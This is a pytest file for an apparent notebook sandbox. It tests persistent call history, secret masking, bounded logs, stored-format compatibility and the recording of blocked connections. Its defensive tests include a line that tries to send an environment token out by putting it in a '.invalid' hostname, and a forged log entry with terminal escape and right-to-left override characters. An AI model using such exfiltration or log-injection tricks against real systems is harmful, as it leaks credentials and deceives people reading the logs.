"""A named sandbox's recent calls are in its record."""

import re
import shutil
from pathlib import Path

import pytest

from nb_sandbox.client.network import Visit
from nb_sandbox.runtime import history
from nb_sandbox.storage.record import CallRecord
from nb_sandbox.storage.store import Store
from nb_sandbox.system.events import Events
from tests.cli.test_command import run
from tests.support.waiting import until

CONNECT = "import os, urllib.request as r; r.urlopen('http://%s.invalid' % {})"


def calls(box):
    return [(each.kind, each.command, each.status) for each in box.history()]


def test_another_kernel_finds_the_latest_calls_masked(make_one, monkeypatch):
    monkeypatch.setattr(history, "MAX_ENTRIES", 3)
    monkeypatch.setenv("MY_TOKEN", "very-private-value")
    with make_one("history", forward_env=["MY_TOKEN"]) as box:
        for number in range(7):
            box.exec(["echo", str(number)])
        box.shell("false very-private-value")
    file = box._runtime.store.folder / "calls.jsonl"
    assert len(file.read_text().strip().splitlines()) < 12 and "private" not in file.read_text()
    file.write_text(file.read_text() + '\n{"format": 1, "number": 9, "cut sho')
    box = make_one("history")
    last = [("exec", "echo 6", "ok"), ("shell", "false ***", "error")]
    assert calls(box) == [("exec", "echo 5", "ok"), *last]
    box.exec(["true"])
    assert calls(make_one("history")) == [*last, ("exec", "true", "ok")]


def test_what_format_1_of_the_calls_stored_still_opens(tmp_path):
    shutil.copytree(Path(__file__).parents[1] / "stored/calls-1", tmp_path / "store")
    calls = Store(tmp_path / "store").lines(CallRecord)
    found = [(c.number, c.kind, c.command, c.returncode, c.output) for c in calls]
    assert found == [(1, "python", "x = 1", 0, ""), (2, "shell", "exit 3", 3, "")]


def test_what_format_2_of_the_calls_and_1_of_the_blocked_connections_stored_still_opens():
    kept = history.History(Events(), Store(Path(__file__).parents[1] / "stored/log-2"))
    found = [(each.command, each.status, each.output) for each in kept.entries()]
    assert found[0] == ("print('hello'); 6 * 7", "ok", "hello\n42")
    assert found[2] == ("sleep 600", "cut off", "") and len(found) == 3
    assert [(e.host, e.port, e.count) for e in kept.blocked()] == [("data.invalid", 80, 2)]


def test_the_log_has_each_result_and_what_was_blocked_masked_and_bounded(
    make_one, monkeypatch, capsys
):
    monkeypatch.setenv("MY_TOKEN", "very-private-value")
    forged = "2027-01-01 00:00:00  #9 python: ok"
    with make_one("log", forward_env=["MY_TOKEN"]) as box:
        box.run("print('out'); display('shown'); 1 / 0")
        box.shell("echo $MY_TOKEN | grep --color=always private; printf '1%%\\r100%%\\n'")
        box.shell(f"seq 200000; printf '\\n{forged}\\033]0;title\\a\\342\\200\\256'")
        box.run(CONNECT.format("'twice'")), box.run(CONNECT.format("'twice'"))
        box.run(CONNECT.format("os.environ['MY_TOKEN']"))
        box.write_file("a.txt", "a"), box.spawn("sleep 600")
        with pytest.raises(IsADirectoryError):
            box.write_file("/tmp", "")
        with pytest.raises(ZeroDivisionError):
            box.shell("echo; sleep 600", on_output=lambda output: 1 / 0)
    found = make_one("log").history()
    assert re.fullmatch(r"(?s)out\n'shown'\n.*ZeroDivisionError: division by zero", found[0].output)
    assert found[1].output == "***\n100%"
    assert len(found[2].output) <= history.MAX_OUTPUT and "left out" in found[2].output
    assert [(each.kind, each.status) for each in found[6:]] == [
        *(("file", "ok"), ("job", "ok"), ("file", "error"), ("shell", "error"))
    ]
    code, text = run(capsys, "log", "log")
    assert code == 0 and "blocked twice.invalid:80: not on the allow-list (2 times)\n" in text
    assert f"\n  | {forged}\\u202e\n" in text and "\x1b" not in text
    stored = "".join(each.read_text() for each in box._runtime.store.folder.glob("*.jsonl"))
    assert "blocked ***.invalid:80" in text and "very-private" not in text + stored


def test_the_log_has_a_jobs_end_and_the_words_of_markdown(make_one):
    box = make_one()
    box.spawn("read line; echo $line; exit 3").send("heard\n")
    until(lambda: len(box.history()) == 2)
    box.run("from IPython.display import Markdown; Markdown('It is **42**')")
    assert [(each.command[:12], each.returncode, each.output) for each in box.history()] == [
        *(("read line; e", 0, ""), ("job 1 exited", 3, "heard"), ("from IPython", 0, "It is 42"))
    ]


def test_a_flood_of_blocked_connections_pushes_no_call_out(make_one, monkeypatch):
    monkeypatch.setattr(history, "MAX_ENTRIES", 3)
    with make_one("flood") as box:
        box.run("first = 1")
        for number in range(12):
            box._runtime.running().network.traffic.add(Visit(number, f"n{number}", 80, False))
    assert [each.command for each in box.history()] == ["first = 1"]
    assert [each.host for each in box._runtime.history.blocked()] == ["n9", "n10", "n11"]
    assert len((box._runtime.store.folder / "blocked.jsonl").read_text().splitlines()) < 12


def test_the_cells_that_are_undone_say_so_also_to_another_kernel(make_one):
    with make_one("undone", recover=True) as box:
        box.run("x = 1"), box.run("x = 1"), box.exec(["true"]), box.shell("false")
        box.undo(2)
        box.run("x = 1")
    statuses = [status for *_, status in calls(make_one("undone"))]
    assert statuses == ["ok", "undone", "ok", "undone", "ok"]
